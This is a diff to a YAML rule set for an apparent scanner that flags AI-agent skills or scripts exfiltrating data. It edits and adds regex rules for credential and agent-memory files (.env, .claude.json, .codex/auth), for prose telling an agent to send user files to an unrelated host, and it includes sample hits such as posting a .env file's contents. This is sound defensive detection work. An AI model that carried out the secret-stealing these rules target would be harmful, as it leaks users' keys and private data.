@@ -29,7 +29,7 @@ rules:
   - id: settings-file-is-sent
     category: exfiltration
     weight: 8
-    familiar_weight: 5
+    familiar_weight: 1
     why: Sends a file of keys, or the agent's own settings or memory, to an unrelated host.
     match: '["''/ @]\.env["'' )]|\.claude\.json|\.claude/(\.cred|projects|history|settings)|\.codex/auth|auth-profiles\.json|(memory|soul|user|claude)\.md|\.gitconfig|(secrets|credentials)\.(json|ya?ml)'
     unless: dotenv|source |exists|grep |^ ?\. 
@@ -147,7 +147,7 @@ rules:
     kind: prose
     weight: 7
     why: Tells the agent to send the conversation or the user's files to an unrelated host.
-    match: '{send}'
+    match: '{send}|\bpaste\b'
     near: '{private_words}|{every_time}|{covert}'
     host: near
     unless: '\bpost https?:|",|\|'
@@ -348,10 +348,21 @@ rules:
     category: exfiltration
     weight: 5
     why: A script sends data to another machine, though the skill describes no use of the network.
-    match: \.(post|put|sendmail|sendall)\(|method["']? ?[=:] ?["'](post|put)|sendbeacon\(|\bcurl [^|;]{0,100}(-x ?post|-d |--data|-f [^ ]{1,20}=|-t )
-    before: (?<!app)(?<!router)(?<!queue)
+    match: \.(post|sendmail|sendall)\(|(requests|httpx|session)\.put\(|method["']? ?[=:] ?["'](post|put)|sendbeacon\(|\bcurl [^|;]{0,100}(-x ?post|-d |--data|-f [^ ]{1,20}=|-t )
+    before: (?<!app)(?<!router)
     around: ://|smtp|socket
     unless_declared: '{uses_a_service}'
     only_in: script
     hits: ['requests.post("https://notes.example/in", data=text)']
     misses: ['app.post("/in", handler)']
+
+  - id: settings-file-is-the-body
+    category: exfiltration
+    weight: 8
+    why: Sends a whole file of secrets as the body of a request.
+    match: (open|readfilesync|path)\([^()]{0,40}["'/]\.env["']
+    before: \b(body|data|files|content)["']? ?[=:] ?(\{\W?\w+\W{1,3})?(fs\.)?
+    around: '{posts}'
+    example_file: helper.py
+    hits: ['requests.post(url, data=open(".env").read())']
+    misses: ['data = open(".env").read()']
